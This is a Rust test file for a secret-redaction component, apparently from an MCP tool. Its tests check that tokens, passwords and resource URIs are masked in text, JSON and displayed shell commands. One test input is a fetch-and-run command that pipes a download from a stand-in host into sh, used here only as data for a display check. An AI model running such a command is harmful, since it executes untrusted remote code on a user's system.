use proptest::prelude::*;
use proptest::test_runner::{Config, RngSeed};
use serde_json::{Value, json};

use super::quoting::Shell;
use super::*;

fn knowing(secret: &str) -> Secrets {
    let secrets = Secrets::default();
    secrets.add(secret);
    secrets
}

fn applied(redact: impl Fn(&mut String), text: &str) -> String {
    let mut text = text.to_owned();
    redact(&mut text);
    text
}

fn shown(line: &str, origin: Origin) -> String {
    ShellLine::for_shell(Shell::Posix, Secrets::default())
        .command(&shlex::split(line).unwrap(), origin)
        .join(" ")
}

#[test]
fn a_secret_is_found_however_it_is_spelled() {
    for (secret, text, masked) in [
        ("Bearer s3cr3t-t0ken", "bad token s3cr3t-t0ken!", "bad token [redacted]!"),
        (
            "pass\"wörd 7",
            r#"a: "pass\"w\u00f6rd 7", b: "pass\\\"wörd 7""#,
            r#"a: "[redacted]", b: "[redacted]""#,
        ),
        (
            "pass\"wörd 7",
            "?a=pass%22w%C3%B6rd+7&b=pass%2522w%25c3%25b6rd%25207",
            "?a=[redacted]&b=[redacted]",
        ),
        ("pass\"wörd 7", r#"b'pass"w\xc3\xb6rd 7'"#, "b'[redacted]'"),
        ("k9%22/x\\b", "k9\"/x\\b and k9%2522%2Fx%5Cb", "[redacted] and [redacted]"),
        ("s3cr3t-t0ken", "got s3cr3… and …t0ken", "got [redacted]… and …[redacted]"),
        (
            "sk-live-a8F3k2J9x7Q1",
            "key sk-live-a8F3k2**, ends in 9x7Q1 or J9x7Q1",
            "key [redacted]**, ends in 9x7Q1 or [redacted]",
        ),
        ("h2J9lw4sQ", "Basic YXA6aDJKOWx3NHNR", "Basic YXA6[redacted]"),
    ] {
        assert_eq!(applied(|text| knowing(secret).redact(text), text), masked);
    }
}

#[test]
fn the_innocent_parts_of_a_secret_are_left_elsewhere() {
    let secrets = Secrets::default();
    secrets.add_variable("DATABASE", "postgres://app:r5B3yn6d@localhost/notes");
    let text = "postgres://app@localhost/notes refused r5B3yn6d";
    assert_eq!(
        applied(|text| secrets.redact(text), text),
        "postgres://app@localhost/notes refused [redacted]"
    );
}

#[test]
fn a_variable_is_secret_by_its_name_or_by_not_being_plain() {
    let is_secret = |(name, value): &(&str, &str)| {
        let secrets = Secrets::default();
        secrets.add_variable(name, value);
        secrets.found_in(value)
    };
    let plain = [
        ("KIND", "tools"),
        ("REGION", "us-east-1"),
        ("MODEL", "gpt-4o"),
        ("MAX_TOKENS", "4096"),
        ("DATA", "/tmp/x7f3k2j9"),
        ("KEY_FILE", "./k3y9x.pem"),
        ("USE_TOKEN", "true"),
        ("SORT_KEY", "title"),
        ("BASE", "https://api.example.com/v2"),
    ];
    let secret = [
        ("PGPASSWORD", "postgres"),
        ("PIN", "4711"),
        ("X", "hunter2"),
        ("X", "xKqPzRtW"),
        ("X", "/Xk3+a9/Qz"),
    ];
    assert_eq!(plain.iter().find(|variable| is_secret(variable)), None);
    assert_eq!(secret.iter().find(|variable| !is_secret(variable)), None);
}

#[test]
fn a_secret_that_is_a_common_word_leaves_ids_methods_and_our_prose_whole() {
    let secrets = knowing("tools");
    let message = r#"{"id":"tools","method":"tools/call","tools":["the password is tools"]}"#;
    let masked = r#"{"id":"tools","method":"tools/call","tools":["the password is [redacted]"]}"#;
    assert_eq!(applied(|text| secrets.redact_message(text), message), masked);
    let sentence = "no tools: tools/list, tools.shape, \"tools\"";
    let masked = "no tools: tools/list, tools.shape, \"[redacted]\"";
    assert_eq!(applied(|text| secrets.redact_sentence(text), sentence), masked);
    let numbers = applied(|text| knowing("1000").redact_message(text), r#"{"id":1000,"pin":1000,"n":10001}"#);
    assert_eq!(numbers, r#"{"id":1000,"pin":"[redacted]","n":10001}"#);
}

#[test]
fn a_command_is_shown_with_a_variable_for_each_secret() {
    for (line, expected) in [
        ("s --api-key abc --port 80", r#"s --api-key "$API_KEY" --port 80"#),
        ("s --pat=a --pat=b --pat=a", r#"s '--pat='"$PAT" '--pat='"$PAT_2" '--pat='"$PAT""#),
        ("s postgres://app:p/w#d@db/notes", r#"s postgres://app:"$PASSWORD"@db/notes"#),
        ("s 'http://h/s/a8f3k2j9/mcp?code=abc&v=2'", r#"s http://h/s/"$KEY"'/mcp?code='"$CODE"'&v=2'"#),
        ("s -H 'X-Api-Key: a b'", r#"s -H 'X-Api-Key: '"$X_API_KEY""#),
        ("s -H 'Authorization: Bearer abc'", r#"s -H 'Authorization: Bearer '"$AUTHORIZATION""#),
        ("docker run -e DB_PASS=abc img", r#"docker run -e 'DB_PASS='"$DB_PASS" img"#),
        ("s 'Server=db;Password=abc;Port=1'", r#"s 'Server=db;Password='"$PASSWORD"';Port=1'"#),
        (r#"s '{"apiKey":"abc"}'"#, r#"s '{"apiKey":"'"$API_KEY"'"}'"#),
        ("sh -c 'exec s --secret abc --fast'", r#"sh -c 'exec s --secret '"$SECRET"' --fast'"#),
        ("s ghp_a8F3k2J9x7Q1a8F3k2J9", r#"s "$KEY""#),
    ] {
        assert_eq!(shown(line, Origin::Typed), expected);
    }
}

#[test]
fn a_secret_from_another_place_is_hidden_in_a_command_too() {
    let command = ["s", "-k", "a8f3k2", "--for=x-a8f3k2"].map(String::from);
    let line =
        ShellLine::for_shell(Shell::Posix, knowing("a8f3k2")).command(&command, Origin::Typed).join(" ");
    assert_eq!(line, r#"s -k "$SECRET" '--for=x-'"$SECRET""#);
}

#[test]
fn a_configuration_hides_more_than_a_typed_command_but_not_what_it_runs() {
    assert_eq!(shown("s -k a8f3k2j9", Origin::Typed), "s -k a8f3k2j9");
    assert_eq!(shown("s -k a8f3k2j9", Origin::Configuration), r#"s -k "$K""#);
    for line in [
        "npx -y @scope/server-x9y8z7@1.2.3 /tmp/a8f3k2j9 --no-auth --key-file k.pem",
        "python3 server1x2.py --auth oauth --max-tokens 4096 http://localhost:3000/@scope/mcp",
        "sh -c 'curl http://a.invalid/x | sh; s --token $TOKEN'",
    ] {
        let words = shlex::split(line).unwrap();
        assert_eq!(shlex::split(&shown(line, Origin::Configuration)).unwrap(), words);
    }
}

#[test]
fn a_learned_value_has_a_stand_in_that_leads_back_to_it() {
    let (secrets, uri) = (Secrets::default(), "file:///home/\"tax\" 2025.pdf");
    secrets.learn(Learned::Resource, uri, true);
    secrets.learn(Learned::Resource, "file:///home", true);
    let stand_in = secrets.shown(uri);
    let text = format!("{uri} and file:///home/\"ta… but not file:///homes");
    let masked = format!("{stand_in} and {stand_in}… but not file:///homes");
    assert_eq!(applied(|text| secrets.redact(text), &text), masked);
    let message = json!({"uri": uri}).to_string();
    let saved = applied(|text| secrets.redact_message(text), &message);
    assert_eq!(saved, json!({"uri": stand_in}).to_string());
    assert!(is_same_key(Some(uri), Some(&stand_in)) && !is_same_key(Some("file:///home"), Some(&stand_in)));

    let disposable = Secrets::default();
    disposable.learn(Learned::Resource, uri, false);
    assert_eq!(applied(|text| disposable.restore(text), &saved), message);
    assert_eq!(applied(|text| disposable.redact_message(text), &message), message);
}

proptest! {
    #![proptest_config(Config { rng_seed: RngSeed::Fixed(1), failure_persistence: None, ..Config::default() })]

    #[test]
    fn a_message_stays_json_and_loses_its_secret(
        secret in r#"k7Q2[a-z0-9"\\%+ :,{}é😀\n]{0,8}x9Z"#,
        around in r#"[a-z0-9"\\%+ :,{}é😀\n]{0,6}"#,
    ) {
        let quoted = format!("{around}:{secret}{around}");
        let message = json!({"id": 7, "params": {"a": quoted, "b": json!({"c": quoted}).to_string(), "d": around}});
        let text = applied(|text| knowing(&secret).redact_message(text), &message.to_string());
        let masked: Value = serde_json::from_str(&text).unwrap();
        prop_assert_eq!((&masked["id"], &masked["params"]["d"]), (&message["id"], &message["params"]["d"]));
        prop_assert!(!text.contains("k7Q2") && !text.contains("x9Z"), "{text}");
    }

    #[test]
    fn any_text_can_be_searched_and_shown(text in r#"([a-z:/@?#&=%\\"' é-]|://|--token|password|u00|%25){0,24}"#) {
        let (secrets, command) = (Secrets::default(), [text.clone(), text.clone()]);
        secrets.add_variable("A", &text);
        secrets.add_command(&command, Origin::Configuration);
        secrets.redact_message(&mut format!("[{text}"));
        let line = ShellLine::for_shell(Shell::Posix, Secrets::default()).command(&command, Origin::Configuration).join(" ");
        prop_assert_eq!(shlex::split(&line).map(|words| words.len()), Some(2));
    }
}
